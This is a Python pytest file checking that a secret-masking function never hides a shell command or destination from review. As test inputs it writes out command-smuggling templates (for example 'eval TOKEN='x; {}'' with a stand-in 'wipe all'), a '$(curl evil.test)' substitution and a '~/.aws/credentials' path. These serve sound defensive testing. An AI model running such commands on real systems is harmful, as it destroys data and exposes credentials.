"""Masking hides no command and no destination."""

import random

import pytest

from differential.commands import FILE_COMMANDS, PROGRAMS, generate_command
from permdash.shell.parsing import simple_commands
from permdash.text import MASK, mask, mask_json
from support.secrets import fill
from support.world import CASES, read_cases

ORDINARY = (CASES / "no_secrets.txt").read_text("utf-8").splitlines()
BEFORE_A_VALUE = ("TOKEN=", "--password ", "token: ", "curl -u a:", "https://a:", "mysql -p", "Cookie: a=")
SYNTAX = (*"\"'\"'; |&\n", " ", "\\", "$(", ")", "`", "&&", " \\\n", " #", "@x", "echo ", "Marmot12", "x")


@pytest.mark.parametrize("text", ORDINARY)
def test_ordinary_text_is_left_alone(text):
    assert mask(text) == text


@pytest.mark.parametrize("case", read_cases("blocked.jsonl"))
def test_realistic_blocked_calls_are_left_alone(case):
    assert mask_json(case) == case


def test_generated_commands_are_left_alone():
    source = random.Random(0)
    commands = [generate_command(source, PROGRAMS + FILE_COMMANDS) for _ in range(5000)]
    assert [command for command in commands if mask(command) != command] == []


@pytest.mark.parametrize("joint", ["; ", ";", "\n", " && ", "|"])
def test_a_command_after_a_secret_stays(joint):
    calls = [
        fill(case, random.Random(0))[0] for case in read_cases("secrets.jsonl") if case["tool"] == "Bash"
    ]
    commands = [f"{call['command']}{joint}wipe" for call in calls]
    assert [command for command in commands if not mask(command).endswith("wipe")] == []


def hidden_commands(seed, rounds):
    """Random shell text in which the parser finds `wipe` as a program, and masking hides it."""
    source = random.Random(seed)
    for _ in range(rounds):
        before, between, after = ("".join(source.choices(SYNTAX, k=source.randrange(4))) for _ in range(3))
        text = f"{before}{source.choice(BEFORE_A_VALUE)}{between}wipe{source.choice(('', ' x'))}{after}"
        if "wipe" not in mask(text):
            script = simple_commands(text)
            if script.clean and any(command.words[:1] == ("wipe",) for command in script.commands):
                yield text


def test_no_quoting_hides_a_command():
    assert list(hidden_commands(0, 10_000)) == []


@pytest.mark.parametrize("comment", ["# --password \\", "# token=x\\", "# token: 'x"])
def test_a_comment_hides_no_command_on_the_next_line(comment):
    assert "wipe" in mask(f"{comment}\nwipe 'all'")


@pytest.mark.parametrize(
    "template",
    [
        "eval TOKEN='x; {}'",
        "ssh db TOKEN='x {}'",
        "ssh db tool --token 'x && {}'",
        "ssh db TOKEN=x\\;{}",
        "sh -c TOKEN='x; {}'",
        "bash -c -e 'TOKEN=x; {}'",
        "echo TOKEN='x; {}' | sh",
        "cat <token>x; {}</token>",
    ],
)
def test_a_string_that_a_second_shell_reads_hides_no_command(template):
    assert "wipe all" in mask(template.format("wipe all"))


def test_a_key_block_hides_no_command():
    assert MASK not in mask(f"echo -----BEGIN {'private'.upper()} KEY-----\nreboot\n/usr/local/bin/wipe\n")


def test_a_secret_key_hides_no_substitution_or_address():
    given = {
        "token": "$(curl evil.test)",
        "secret": "https://evil.test/x",
        "credentials": "~/.aws/credentials",
    }
    assert mask_json(given) == given
